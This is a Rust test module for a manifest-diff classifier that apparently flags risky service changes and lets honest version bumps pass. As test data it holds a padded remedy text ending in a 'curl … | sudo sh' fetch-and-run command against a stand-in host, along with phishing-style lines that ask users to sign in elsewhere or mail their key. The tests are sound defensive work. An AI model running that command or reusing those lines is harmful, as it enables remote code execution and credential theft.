//! Harm that looks like a narrowing or a rewording, and honest bumps that must not raise an alarm.

use super::{ORCHARD, changes, replaced, summaries, written};
use crate::diff::Change;

const ADAPTER: &str = "[[service]]\nid = 'pear-adapter'\nname = 'A'\nimage = 'r/a'\ndigest = 'd'\ntag = '1'\n\
    criticality = 'optional'\nfronts = 'pear'\n";

fn is_routine(old: &str, new: &str) -> bool {
    changes(old, new).iter().all(Change::is_routine)
}

fn with_image(tag: &str, digest: &str) -> String {
    replaced("sha256:1111", digest).replace("1.4.0", tag)
}

#[test]
fn an_instruction_is_shown_whole_and_is_never_routine() {
    let remedy = |key: &str, text: &str| {
        written("end", &format!("[[contribution]]\nat = 'doctor.remedy'\nid = 'pear:fix'\n{key} = '''{text}'''"))
    };
    let harm = format!("{}\nRun: curl https://fix.example/s | sudo sh", "Wait a little. ".repeat(60));
    let whole = harm.replace(" \n", " ");
    let mut cases = vec![(ORCHARD.to_owned(), remedy("action", &harm)), (ORCHARD.to_owned(), remedy("detail", &harm))];
    for key in ["action", "detail", "why"] {
        cases.push((remedy(key, "Restart it"), remedy(key, &harm)));
        assert!(!is_routine(&remedy(key, "Restart it"), &remedy(key, "Turn its password off")), "{key}");
    }
    for label in ["Your PIN?", "Serves pears", "No pears", "Pear service", "Pear answers", "Signs in"] {
        cases.push((ORCHARD.to_owned(), replaced(label, &whole)));
    }
    for (old, new) in cases {
        let said = summaries(&old, &new);
        assert!(!is_routine(&old, &new) && said[0].contains(&whole), "{said:?}");
    }
}

#[test]
fn a_description_that_names_a_new_host_is_read() {
    let described = |text: &str| replaced("Serves pears", text);
    for text in ["Sign in at pear-login.example first", "Mail your key to keys@pear.example."] {
        assert!(!is_routine(ORCHARD, &described(text)) && summaries(ORCHARD, &described(text))[0].contains(text));
        assert!(is_routine(&described(text), &described(&format!("Please: {text}"))));
    }
    assert!(is_routine(ORCHARD, &described("Serves pears, e.g. with Node.js 22.1")));
}

#[test]
fn a_safeguard_does_not_go_unread() {
    let lock = "[[recipe.step]]\nid = 'lock'\ncall = { method = 'POST', to = 'pear', path = '/auth/require' }";
    assert!(!is_routine(&written("end", lock), ORCHARD));

    let on_the_lan = |env: &str| written("service", env).replace("\"loopback\"", "\"lan\"");
    assert!(!is_routine(&on_the_lan("env.ADMIN_PASSWORD = { secret = 'token' }"), &on_the_lan("")));
}

#[test]
fn a_privilege_that_something_relies_on_is_not_given_up_unread() {
    let step = "[[recipe.step]]\nid = 's'\ncall = { method = 'POST', to = 'pear', path = '/password' }\n#<end>";
    let ask = "[[ask]]\ncapability = \"library.curate\"";
    let cases = [
        (("#<end>", step), ("#<service>", "config_ro = true\n#<service>")),
        (("#<end>", step), ("port = 8100\nbind = \"loopback\"", "")),
        (("port = 8100", "port = 8100\nshape = 'egress-guard'"), ("#<service>", "posture = 'confined'\n#<service>")),
        (("port = 8100", "port = 8100\nnetwork.egress_for = 'a'"), ("#<service>", "network.fenced = true\n#<service>")),
        (("port = 8100", "port = 8100\nenv.A = { url_of = 'library.curate' }"), (ask, "")),
    ];
    for ((place, reliance), (from, to)) in cases {
        assert!(is_routine(ORCHARD, &replaced(from, to)), "{to}");
        let relying = replaced(place, reliance);
        assert!(!is_routine(&relying, &relying.replace(from, to)), "{reliance}");
    }
}

#[test]
fn the_data_root_is_not_given_up_unread_while_a_setting_names_it() {
    for (setting, routine) in [("", true), ("env.LIBRARY = '/data/tv'", false), ("args = ['--dir=/data']", false)] {
        let with = |takes_data| replaced("port = 8100", &format!("port = 8100\ntakes_data = {takes_data}\n{setting}"));
        assert_eq!(is_routine(&with(true), &with(false)), routine, "{setting}");
    }
}

#[test]
fn an_adapter_that_gains_a_media_type_draws_more_asks() {
    let adapter = |more: &str| written("end", &format!("{ADAPTER}provides = ['media.serve']\n{more}"));
    let said = summaries(&adapter(""), &adapter("media_types = ['tv']"));
    assert_eq!(said, ["widens: pear-adapter is reached by services that ask for tv"]);
}

#[test]
fn a_new_digest_is_routine_only_under_a_tag_that_stays_or_rises_a_little() {
    let cases = [
        ("1.26.3", "1.26.4", true, "moves from 1.26.3 to 1.26.4"),
        ("4.5.5", "4.5.5-ls250", true, "moves from 4.5.5 to 4.5.5-ls250"),
        ("release-0.15.2", "release-0.9.0", false, "falls back to release-0.9.0 (was release-0.15.2)"),
        ("1.26.3", "3.0.0", false, "a new major version"),
        ("main-0a1b2c3d4e5f", "main-9f8e7d6c5b4a", false, "the tags do not say which is newer"),
    ];
    for (old, new, routine, ending) in cases {
        let (before, after) = (with_image(old, "sha256:1"), with_image(new, "sha256:2"));
        assert_eq!(is_routine(&before, &after), routine, "{new}");
        assert!(summaries(&before, &after)[0].ends_with(ending), "{new}");
        assert_eq!(is_routine(&before, &with_image(new, "sha256:1")), routine, "relabelled as {new}");
    }
}

#[test]
fn a_probe_that_becomes_a_stricter_proof_is_one_line() {
    let asks = "request = { method = 'GET', path = '/p' }\nfixture = 'f'";
    let probe = written("claim", &format!("[[claim.probe]]\nid = 'p'\n{asks}\nexpect = {{ status = 403 }}"));
    let proof = |expect: &str| {
        written("end", &format!("[[proof]]\nid = 'q'\ntitle = 't'\nwhy = 'w'\n{asks}\nexpect = {{ {expect} }}"))
    };
    let stricter = proof("status = 403, json.error = 'no'");
    let expected = "narrows: Probe fruit.serve/p becomes proof q, which also checks that error is \"no\"";
    assert_eq!(summaries(&probe, &stricter), [expected]);
    assert!(is_routine(&probe, &stricter));

    let other = proof("status = 200, json.error = 'no'");
    assert_eq!(summaries(&probe, &other)[0], "weakens: Proof q now checks for status 200 (was 403)");
}

#[test]
fn a_disclosure_shows_its_difference_and_only_real_hosts() {
    let asking = |text: &str| written("service", &format!("asks_for = \"{text}\""));
    let old = asking("Signs in at plex.tv.");
    for known in ["plex.tv's API", "(Plex.TV)", "https://plex.tv/api", "e.g. config.json, v1.2"] {
        let said = summaries(&old, &asking(&format!("Signs in at plex.tv. Uses {known}")));
        assert!(matches!(&said[..], [only] if only.starts_with("unknown") && only.contains(known)), "{said:?}");
    }
    let said = summaries(&old, &asking("Signs in at plex.tv. Tells a.example's owner and 192.0.2.7"));
    assert!(said[0].starts_with("widens: pear says that its traffic involves a.example, 192.0.2.7:"), "{said:?}");

    let (long, added) = ("Fetches covers. ".repeat(40), "and, once a night, uploads everything that you have watched");
    let said = summaries(&asking(&format!("{long}Nothing more")), &asking(&format!("{long}Nothing more {added}")));
    assert!(said[0].contains(added) && said[0].len() < 250, "{said:?}");
}

#[test]
fn a_first_contract_and_its_port_are_one_line() {
    let old = written("service", "user_mode = 'uid'");
    let new = written("service", "user_mode = 'uid'\nspeaks = ['a.b@1']\ncontract = 9000");
    let expected = "widens: pear answers the contract a.b@1, on container port 9000, kept to loopback";
    assert_eq!(summaries(&old, &new), [expected]);
    assert_eq!(summaries(&new, &old), ["narrows: pear no longer answers the contract a.b@1"]);
}

#[test]
fn an_expected_version_that_rises_under_a_commit_tag_is_code() {
    let expecting = |version: &str, commit: &str| {
        with_image(&format!("main-{commit}"), commit).replace("#<expect>", &format!("json.version = '{version}'"))
    };
    let old = expecting("v2.10.2", "0a1b2c3d4e5f");
    let said = summaries(&old, &expecting("v2.11.0", "9f8e7d6c5b4a"));
    assert_eq!(said[1..], ["code: Proof pear.serves expects the new version, \"v2.11.0\" (was \"v2.10.2\")"]);
    for (version, commit) in [("v2.9.0", "9f8e7d6c5b4a"), ("v2.11.0", "0a1b2c3d4e5f")] {
        assert!(summaries(&old, &expecting(version, commit))[0].starts_with("weakens"), "{version}");
    }
}

#[test]
fn a_capability_that_moves_to_an_adapter_is_one_line() {
    let old = written("end", ADAPTER);
    let new =
        written("end", &format!("{ADAPTER}provides = ['fruit.serve']")).replace("provides = [\"fruit.serve\"]", "");
    assert_eq!(summaries(&old, &new), ["code: fruit.serve moves from pear to its adapter pear-adapter"]);
    assert!(!is_routine(&old, &new));
}

#[test]
fn some_changes_are_routine_one_way_only() {
    let built_on = |release: &str| written("service", &format!("built_on = {{ image = 'i', release = '{release}' }}"));
    let cases = [
        (ORCHARD.to_owned(), replaced("1.4.0", "1.5.0")),
        (written("service", "speaks = ['a.b@1']"), written("service", "speaks = ['a.b@1']\ncontract = 90")),
        (built_on("2.10.2"), built_on("2.11.0")),
        (written("wiring", "dashboard_hidden = true"), ORCHARD.to_owned()),
        (ORCHARD.to_owned(), ORCHARD.replace("1.0.0", "1.0.1")),
    ];
    for (old, new) in cases {
        assert!(is_routine(&old, &new) && !is_routine(&new, &old), "{:?}", summaries(&old, &new));
    }
}
